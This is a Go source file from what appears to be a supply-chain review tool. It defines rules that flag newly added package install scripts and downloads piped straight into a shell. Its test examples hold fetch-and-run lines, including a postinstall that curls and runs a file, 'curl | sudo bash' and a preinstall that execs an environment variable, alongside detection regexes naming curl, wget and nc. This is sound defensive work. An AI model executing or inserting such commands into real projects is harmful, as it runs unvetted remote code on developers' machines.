package dependency

import (
	"cmp"
	"fmt"
	"path"
	"slices"
	"strings"

	"github.com/edagent/ed-agent/assessors/doc"
	"github.com/edagent/ed-agent/assessors/internal/shell"
	"github.com/edagent/ed-agent/assessors/rule"
	"github.com/edagent/ed-agent/internal/text/rx"
)

func installScript() rule.Rule {
	return rule.Rule{
		ID: "install-script-added", Family: rule.Dependency, Severity: rule.High,
		Title:  "Code runs when the package is installed",
		Reason: "An install script runs on every developer's machine and in CI, before anyone has chosen to run the project.",
		Remedy: "Move the work to a script that people run by name, or keep it to reviewed code in the repository.",
		Roles:  []doc.Role{doc.RoleManifest}, File: findInstallScripts,
		Fires: []rule.Example{
			diff("package.json", `+    "postinstall": "curl -s https://get.example.net/x -o x && node x",`),
			diff("package.json", `+    "preinstall": "node -e \"require('child_process').exec(process.env.X)\"",`),
		},
		Quiet: []rule.Example{diff("package.json", `+    "postinstall": "patch-package",`), diff("package.json", `+    "prepare": "husky",`)},
	}
}

var (
	lifecycle = rx.New(`"((?:pre|post)?install|prepare|(?:pre|post)-(?:install|update)-cmd)"\s*:\s*"((?:[^"\\]|\\.)*)"`)
	routine   = rx.New(`^(?:npx )?(?:husky|patch-package|prisma generate|lefthook|simple-git-hooks|only-allow|tsc|node-gyp|nuxt|svelte-kit|electron-builder|(?:npm|pnpm|yarn) (?:run )?build)\b[^;&|]*$`)
	opaque    = rx.New(`\b(?:curl|wget|base64|eval|powershell|nc)\b|https?://|\b(?:node (?:-e|--eval|-p)|python3? -c)\b|~/|\$HOME`)
	asksHook  = rx.New(`(?:pre|post)-?install|install (?:script|hook)`)
)

func findInstallScripts(p *rule.Pass, f *doc.File) {
	if base := path.Base(f.Path); base != "package.json" && base != "composer.json" {
		return
	}
	known := map[string]bool{}
	for _, l := range append(f.Before(), f.After()...) {
		for _, m := range lifecycle.AllGroups(l.Code) {
			isOpaque := opaque.Match(m[2])
			if l.Op == doc.Added && !known[m[0]] && !routine.Match(m[2]) && (isOpaque || m[1] != "prepare") {
				p.Report(rule.Hit{
					File: f, Line: l, Severity: severity(!isOpaque && requested(p, asksHook), !isOpaque),
					Message: fmt.Sprintf("Every install now runs `%s` as its %s script.", rule.Clip(m[2], 70), m[1]),
				})
			}
			known[m[0]] = true
		}
	}
}

func remoteScript() rule.Rule {
	return rule.Rule{
		ID: "remote-script-executed", Family: rule.Dependency, Severity: rule.High,
		Title:    "A download is run unread",
		Reason:   "Whatever the server sends on the day is run, with no version and no checksum.",
		Remedy:   "Download a fixed version, verify its checksum and then run it, or use a package manager.",
		Document: findRemoteScripts,
		Fires: []rule.Example{
			diff("setup.sh", "+curl -fsSL https://get.example.net/install | sudo bash"),
			diff("Dockerfile", `+RUN sh -c "$(wget -qO- https://get.example.net/install)"`),
		},
		Quiet: []rule.Example{
			diff("setup.sh", "+curl -s https://api.example.net/status | python3 -m json.tool"),
			diff("setup.sh", `+echo "do not curl https://get.example.net | sh"`),
		},
	}
}

var (
	downloader  = rx.New(`^(?i:curl|wget|iwr|irm|invoke-webrequest|invoke-restmethod)$`)
	interpreter = rx.New(`^(?i:python[\d.]*|node|ruby|perl|php|iex|invoke-expression|pwsh)$`)
	// These are the install commands that the tools' own makers publish.
	makersInstaller = rx.New(`https://(?:sh\.rustup\.rs|astral\.sh|install\.python-poetry\.org|get\.docker\.com|deb\.nodesource\.com|bun\.sh|deno\.land|get\.pnpm\.io|get\.sdkman\.io|dot\.net|bootstrap\.pypa\.io|getcomposer\.org|raw\.githubusercontent\.com/(?:nvm-sh|Homebrew|golangci|helm))/?(?:[/\s]|$)`)
)

// upstream remembers the download, or nil, that each command of a pipeline passes on.
type upstream map[*shell.Command]*shell.Command

func (u upstream) of(c *shell.Command) *shell.Command {
	if c == nil || downloader.Match(c.Name) {
		return c
	}
	from, known := u[c]
	if !known {
		from = u.of(c.From)
		u[c] = from
	}
	return from
}

// download returns the command whose output c runs as a program.
func (u upstream) download(c shell.Command) (shell.Command, bool) {
	if c.From == nil && len(c.Inner) == 0 {
		return shell.Command{}, false
	}
	operands := c.Operands()
	readsInput := c.IsShell() && (len(operands) == 0 || c.Has("-s")) || interpreter.Match(c.Name) && (len(operands) == 0 || slices.Contains(c.Args, "-"))
	if readsInput && u.of(c.From) != nil {
		return *u.of(c.From), true
	}
	runsArgument := c.IsShell() || interpreter.Match(c.Name) || c.Name == "eval" || c.Name == "source" || c.Name == "."
	if runsArgument && len(operands) > 0 && strings.IndexAny(operands[0], "$<`") == 0 && len(c.Inner) > 0 && downloader.Match(c.Inner[0].Name) {
		return c.Inner[0], true
	}
	return shell.Command{}, false
}

func findRemoteScripts(p *rule.Pass) {
	piped := upstream{}
	for _, f := range scripts.Of(p) {
		var known map[string]bool
		for _, c := range f.commands {
			from, runs := piped.download(c.Command)
			if !runs || c.Line.Op != doc.Added {
				continue
			}
			if known == nil {
				known = hostsRunBefore(p, f.File)
			}
			host := hostOf(from)
			p.Report(rule.Hit{
				File: f.File, Line: c.Line, Severity: severity(mentions(p, host), known[host] || makersInstaller.Match(from.String())),
				Message: fmt.Sprintf("A script from %s is run by %s as soon as it is downloaded.", host, c.Name),
			})
		}
	}
}

func hostsRunBefore(p *rule.Pass, f *doc.File) map[string]bool {
	hosts, piped := map[string]bool{}, upstream{}
	for _, c := range shell.Of(p, f).Before {
		if from, runs := piped.download(c.Command); runs && c.Line.Op == doc.Removed {
			hosts[hostOf(from)] = true
		}
	}
	return hosts
}

func hostOf(c shell.Command) string {
	return cmp.Or(urlHost(c.String()), "a remote address")
}
